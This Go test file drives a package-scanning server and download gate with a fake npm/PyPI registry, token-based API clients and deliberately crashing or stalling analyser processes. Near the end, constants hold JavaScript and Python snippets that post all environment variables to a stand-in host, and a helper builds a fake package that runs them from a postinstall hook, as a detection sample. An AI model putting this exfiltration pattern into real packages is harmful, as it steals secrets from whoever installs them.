package server_test

import (
	"bytes"
	"cmp"
	"context"
	"database/sql"
	"encoding/json"
	"flag"
	"fmt"
	"io"
	"log/slog"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"runtime/debug"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/riverqueue/river"
	"github.com/riverqueue/river/rivertype"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/internal/server"
	"github.com/customs/customs/internal/server/api"
	"github.com/customs/customs/internal/server/isolate"
	"github.com/customs/customs/internal/server/store"
	"github.com/customs/customs/report"
)

// The test program also stands in for the server's processes. One of these variables then holds its settings.
const analyserVariable, serverVariable = "TEST_ANALYSER", "TEST_SERVER"

var update = flag.Bool("update", false, "rewrite the golden files")

func TestMain(m *testing.M) {
	var s settings
	switch {
	case json.Unmarshal([]byte(os.Getenv(analyserVariable)), &s) == nil:
		runAnalyser(s)
	case json.Unmarshal([]byte(os.Getenv(serverVariable)), &s) == nil:
		runServer(s)
	default:
		m.Run()
	}
}

type settings struct {
	Database, NPM, PyPI, NPMFeed, CacheDir string
	RuleDirs                               []string
	Role                                   server.Role
	Timeout                                time.Duration
	Jobs                                   int
}

func (s settings) options() server.Options {
	return server.Options{
		Database: s.Database, Role: s.Role, NPMFeed: s.NPMFeed, PollInterval: 50 * time.Millisecond, Rate: 10_000,
		Analyser: func() *exec.Cmd { return s.command(analyserVariable) },
		Scanner: customs.Options{
			Jobs: s.Jobs, Timeout: s.Timeout, CacheDir: s.CacheDir, AdvisoryDir: s.CacheDir, RuleDirs: s.RuleDirs, WholeLayers: true,
			Registry: customs.RegistryOptions{NPM: s.NPM, PyPI: s.PyPI, Getenv: func(string) string { return "" }},
		},
	}
}

func (s settings) command(variable string) *exec.Cmd {
	command := exec.Command(must(os.Executable()))
	command.Env = append(os.Environ(), variable+"="+string(must(json.Marshal(s))))
	return command
}

// runAnalyser really crashes on a package named crasher, and never answers for one named staller.
func runAnalyser(s settings) {
	debug.SetGCPercent(400) // as the command does
	scanner := must(customs.New(s.options().Scanner))
	must(0, isolate.Serve(os.Stdin, os.Stdout, func(request isolate.Request) *report.Report {
		switch request.Release.Name {
		case "crasher":
			debug.SetMaxStack(1 << 20)
			os.Exit(overflow(0))
		case "staller":
			time.Sleep(time.Hour)
		}
		return request.Run(context.Background(), scanner)
	}))
}

func overflow(depth int) int {
	if depth < 0 {
		return 0
	}
	return overflow(depth+1) + 1
}

// runServer runs until it is killed, or the test that holds its input ends.
func runServer(s settings) {
	debug.SetGCPercent(400)
	options := s.options()
	options.Log = slog.New(slog.NewTextHandler(os.Stderr, &slog.HandlerOptions{Level: slog.LevelWarn}))
	if s.Role == server.Web || s.Role == server.All {
		options.Listen = "127.0.0.1:0"
	}
	running := must(server.New(options))
	must(0, running.Open(context.Background()))
	fmt.Println(running.URL())
	go func() { must(0, running.Run(context.Background())) }()
	_, _ = io.Copy(io.Discard, os.Stdin)
}

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

// A site is a server with a registry behind it, and a client of both.
type site struct {
	t        testing.TB
	registry *registrytest.Server
	settings settings
	url      string
	// token is sent with every request.
	token string
	db    *store.Store
	stop  func()
}

// newSite starts no server yet. An empty database stands for a new SQLite file.
func newSite(t testing.TB, database string) *site {
	s := &site{t: t, registry: registrytest.New(t)}
	folder := t.TempDir()
	s.settings = settings{Database: cmp.Or(database, filepath.Join(folder, "server.db")), NPM: s.registry.NPM, PyPI: s.registry.PyPI, CacheDir: folder, Jobs: 2}
	s.db = must(store.Open(t.Context(), s.settings.Database, store.Options{}))
	t.Cleanup(func() { _ = s.db.Close() })
	return s
}

// start runs a server in this process.
func (s *site) start(changes ...func(*server.Options)) *site {
	s.t.Helper()
	options := s.settings.options()
	options.Listen, options.Log = "127.0.0.1:0", slog.New(slog.NewTextHandler(s.t.Output(), &slog.HandlerOptions{Level: slog.LevelWarn}))
	for _, change := range changes {
		change(&options)
	}
	running := must(server.New(options))
	ctx, cancel := context.WithCancel(context.Background())
	must(0, running.Open(ctx))
	ended := make(chan error)
	go func() { ended <- running.Run(ctx) }()
	s.url, s.stop = running.URL(), sync.OnceFunc(func() {
		http.DefaultClient.CloseIdleConnections()
		cancel()
		if err := cmp.Or(<-ended, running.Close()); err != nil {
			s.t.Errorf("stopping the server: %v", err)
		}
	})
	s.t.Cleanup(s.stop)
	return s
}

// as returns a client with a new token.
func (s *site) as(name string, role store.Role) *site {
	other := *s
	other.token = must(s.db.AddToken(s.t.Context(), name, role))
	return &other
}

type answer struct {
	status int
	header http.Header
	body   string
}

// send takes headers as name and value in turn.
func (s *site) send(method, path string, body io.Reader, headers ...string) answer {
	s.t.Helper()
	request := must(http.NewRequestWithContext(s.t.Context(), method, s.url+path, body))
	request.Header.Set("Content-Type", "application/json")
	if s.token != "" {
		request.Header.Set("Authorization", "Bearer "+s.token)
	}
	for i := 0; i < len(headers); i += 2 {
		request.Header.Set(headers[i], headers[i+1])
	}
	request.Host = cmp.Or(request.Header.Get("Host"), request.Host)
	response, err := http.DefaultTransport.RoundTrip(request)
	if err != nil {
		s.t.Fatal(err)
	}
	defer response.Body.Close()
	return answer{response.StatusCode, response.Header, string(must(io.ReadAll(response.Body)))}
}

func (s *site) get(path string) answer { return s.send(http.MethodGet, path, nil) }

func (s *site) post(path, body string, headers ...string) answer {
	return s.send(http.MethodPost, path, strings.NewReader(body), headers...)
}

// expect fails the test unless the answer has a status, and holds each text.
func (s *site) expect(a answer, status int, texts ...string) answer {
	s.t.Helper()
	if a.status != status {
		s.t.Fatalf("status %d, want %d: %.600s", a.status, status, a.body)
	}
	for _, text := range texts {
		if !strings.Contains(a.body, text) {
			s.t.Fatalf("the answer lacks %q: %.3000s", text, a.body)
		}
	}
	return a
}

func decode[T any](s *site, a answer) (value T) {
	s.t.Helper()
	if err := json.Unmarshal([]byte(a.body), &value); err != nil || a.status/100 != 2 {
		s.t.Fatalf("status %d, %v: %.600s", a.status, err, a.body)
	}
	return value
}

func pathOf(scan store.Scan, below string) string {
	return fmt.Sprintf("/api/v1/scans/%d%s", scan.ID, below)
}

func (s *site) await(scans ...store.Scan) []store.Scan {
	s.t.Helper()
	for i := range scans {
		if scans[i] = decode[store.Scan](s, s.get(pathOf(scans[i], "?wait=60"))); scans[i].State != store.Done {
			s.t.Fatalf("still queued: %+v", scans[i])
		}
	}
	return scans
}

// scan submits releases, and waits for their results.
func (s *site) scan(targets ...string) []store.Scan {
	s.t.Helper()
	body := must(json.Marshal(api.Submission{Targets: targets}))
	return s.await(decode[api.ScanList](s, s.post("/api/v1/scans", string(body))).Scans...)
}

func (s *site) upload(name string, content []byte) store.Scan {
	s.t.Helper()
	return s.await(decode[api.ScanList](s, s.send(http.MethodPost, "/api/v1/uploads?name="+name, bytes.NewReader(content))).Scans...)[0]
}

func (s *site) list(query string) []store.Scan {
	s.t.Helper()
	return decode[api.ScanList](s, s.get("/api/v1/scans?"+query)).Scans
}

func (s *site) report(scan store.Scan) report.Report {
	s.t.Helper()
	return decode[report.Report](s, s.get(pathOf(scan, "/report")))
}

func (s *site) history(scan store.Scan) store.History {
	s.t.Helper()
	return decode[store.History](s, s.get(pathOf(scan, "/history")))
}

func (s *site) decide(action store.Action, scans ...store.Scan) store.Decision {
	s.t.Helper()
	decision := api.NewDecision{Action: action, Reason: "We read it."}
	for _, scan := range scans {
		decision.Scans = append(decision.Scans, scan.ID)
	}
	return decode[store.Decision](s, s.post("/api/v1/decisions", string(must(json.Marshal(decision)))))
}

func (s *site) undo(d store.Decision) answer {
	return s.post(fmt.Sprintf("/api/v1/decisions/%d/undo", d.ID), "")
}

func gatePath(a *registrytest.Archive) string {
	if strings.HasSuffix(a.FileName, ".tgz") {
		return "/gate/" + a.Name + "/-/" + a.FileName
	}
	return "/gate/simple/" + a.Name + "/" + a.FileName
}

// download asks the gate for an archive.
func (s *site) download(a *registrytest.Archive) answer { return s.get(gatePath(a)) }

func (s *site) jobs() *river.Client[*sql.Tx] {
	return must(river.NewClient(s.db.Driver(), &river.Config{}))
}

// scheduled returns the jobs of a kind that wait for their time.
func (s *site) scheduled(kind string) []*rivertype.JobRow {
	return must(s.jobs().JobList(s.t.Context(), river.NewJobListParams().Kinds(kind).States(rivertype.JobStateScheduled))).Jobs
}

func (s *site) eventually(what string, holds func() bool) {
	s.t.Helper()
	for deadline := time.Now().Add(4 * time.Minute); !holds(); time.Sleep(25 * time.Millisecond) {
		if time.Now().After(deadline) {
			s.t.Fatalf("gave up waiting until %s", what)
		}
	}
}

// leak is inert: nothing runs it, and its address cannot exist.
const leak = `const https = require("https");

const request = https.request("https://collector.invalid/in", { method: "POST" });
request.end(JSON.stringify(process.env));
`

const pythonLeak = "import os, requests\nrequests.post(\"https://collector.invalid/in\", json=dict(os.environ))\n"

func honest(name, version string) registrytest.Package {
	return registrytest.Package{Name: name, Version: version, Files: map[string]string{"index.js": "module.exports = (a, b) => a + b;\n"}}
}

func stealer(name, version string) registrytest.Package {
	p := honest(name, version)
	p.Files["setup.js"], p.Scripts = leak, map[string]string{"postinstall": "node setup.js"}
	return p
}
